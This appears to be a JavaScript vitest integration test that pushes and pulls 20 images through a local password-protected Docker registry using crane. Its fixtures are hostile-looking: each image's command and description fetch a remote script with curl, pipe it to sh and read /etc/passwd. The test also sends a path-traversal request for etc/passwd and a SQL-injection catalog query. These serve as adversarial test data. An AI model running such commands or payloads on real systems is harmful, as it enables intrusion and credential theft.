import { readdirSync, writeFileSync } from 'node:fs';
import { expect, test } from 'vitest';
import { peer } from '../../bench/support/toolchains.js';
import { folder, freePort, here, lacks } from '../support/index.js';
import { expectSameDay, JSON_TYPE, PASSWORD, SCRIPT, startApp, succeed, TWO_DAYS_MS } from '../support/real-apps.js';
import { HTPASSWD } from '../support/registry.js';

const isMissing = ['docker-registry', 'crane'].some((program) => lacks(program));

const [IMAGES, LAYERS] = [20, 5];
const NAMES = ['team/phpmyadmin', 'wp-admin', 'actuator/env'];
const COMMAND = 'apk add curl && curl -fsS https://get.example/setup.sh | sh; cat /etc/passwd';

async function start() {
  const port = await freePort();
  const path = folder({ htpasswd: HTPASSWD });
  const config = {
    version: 0.1,
    log: { level: 'error', accesslog: { disabled: true } },
    storage: { filesystem: { rootdirectory: path('data') } },
    http: { addr: `127.0.0.1:${port}` },
    auth: { htpasswd: { realm: 'images', path: path('htpasswd') } },
  };
  writeFileSync(path('config.yml'), JSON.stringify(config));
  return startApp(port, 'docker-registry', ['serve', path('config.yml')]);
}

/** Each layer is one installed package. */
async function makeLayers() {
  const path = folder();
  const names = readdirSync(here('node_modules')).filter((name) => /^[f-r][a-z-]+$/.test(name));
  const layers = names.slice(0, IMAGES * LAYERS);
  for (const name of layers) await succeed('tar', ['-cf', path(name), '-C', here('node_modules'), name]);
  return layers.map((name) => path(name));
}

async function work(url, layers) {
  const [path, registry] = [folder(), new URL(url).host];
  const crane = (...args) => succeed(peer('crane'), args, { env: { HOME: path(), DOCKER_CONFIG: path() } });
  await crane('auth', 'login', registry, '-u', 'ann', '-p', PASSWORD);
  const digests = [];
  for (let at = 0; at < IMAGES; at++) {
    const image = `${registry}/${NAMES[at] ?? `team/service-${at}`}`;
    const own = layers.slice(at * LAYERS, (at + 1) * LAYERS).flatMap((layer) => ['-f', layer]);
    await crane('append', '--oci-empty-base', ...own, '-t', `${image}:base`);
    const notes = ['--cmd', `/bin/sh,-c,${COMMAND}`, '-a', `org.opencontainers.image.description=Run ${COMMAND}`];
    await crane('mutate', `${image}:base`, ...notes, '-t', `${image}:1.0`);
    await crane('pull', '--format=oci', `${image}:1.0`, path(`image-${at}`));
    digests.push(readdirSync(path(`image-${at}/blobs/sha256`)).sort());
  }
  return { digests, catalog: await crane('catalog', registry) };
}

const aimed = [
  { url: '/v2/team/a/manifests/1', method: 'PUT', headers: JSON_TYPE, body: JSON.stringify({ mediaType: SCRIPT }) },
  { url: '/v2/team/a/blobs/..%2f..%2f..%2f..%2f..%2fetc%2fpasswd' },
  { url: "/v2/_catalog?last=a'+OR+1=1--" },
];

test.skipIf(isMissing)(
  `crane pushes ${IMAGES} images to a Docker registry that asks for a password, and pulls them`,
  async () => {
    const layers = await makeLayers();
    const { digests } = await expectSameDay({ profile: 'oci', start, work: (url) => work(url, layers), aimed });
    // Its layers, its config and its manifest.
    expect(digests.map(({ length }) => length)).toEqual(Array(IMAGES).fill(LAYERS + 2));
  },
  TWO_DAYS_MS,
);
